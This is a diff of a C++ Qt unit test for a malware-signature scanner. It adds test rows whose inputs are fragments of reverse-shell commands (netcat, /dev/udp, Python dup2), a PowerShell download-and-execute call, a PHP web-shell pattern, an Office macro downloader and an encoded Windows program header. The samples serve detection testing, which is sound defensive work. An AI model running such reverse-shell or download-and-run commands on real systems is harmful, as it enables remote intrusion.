@@ -53,6 +53,22 @@ private slots:
         row("Macro_that_fetches_and_runs", "Sub Auto_Open: MSXML2.XML", "HTTP WScript.Shell");
         row("Encoded_Windows_program", "",
             QByteArray("..This program cannot be run in DOS mode..").toBase64());
+        // Each of a rule's other ways of matching needs a cue of its own.
+        const auto also = [](const char* rule, const QByteArray& head, const QByteArray& tail) {
+            QTest::addRow("%s, %s", rule, tail.toHex().constData()) << head + tail << rule;
+        };
+        also("Reverse_shell", "sh -i >& /dev/", "udp/192.0.2.1/1");
+        also("Reverse_shell", "nc 192.0.2.1 1 -", "e /bin/sh");
+        also("Reverse_shell", "s.connect(( os.du", "p2( /bin/bash");
+        also("Disguised_PowerShell", "IEX (a.Download", "String(b))");
+        also("Disguised_PowerShell", {},
+             QByteArray("I E X ( . d o w n l o a d s t r i n g ( ").replace(' ', '\0'));
+        for (const char* variable : {"GET[", "REQUEST[", "COOKIE["})
+            also("Web_shell", "system(base64_decode($_", variable);
+        also("Macro_that_fetches_and_runs", "AutoOpen URLDownload", "ToFile ShellExecute");
+        for (const QByteArray before : {"", "."})
+            also("Encoded_Windows_program", {},
+                 (before + "This program cannot be run in DOS mode..").toBase64());
         row("Link_to_diagnostic_tool", "ms-ms", "dt:/id PCWDiagnostic");
     }
     void theStarterRulesKnowTheirSigns()
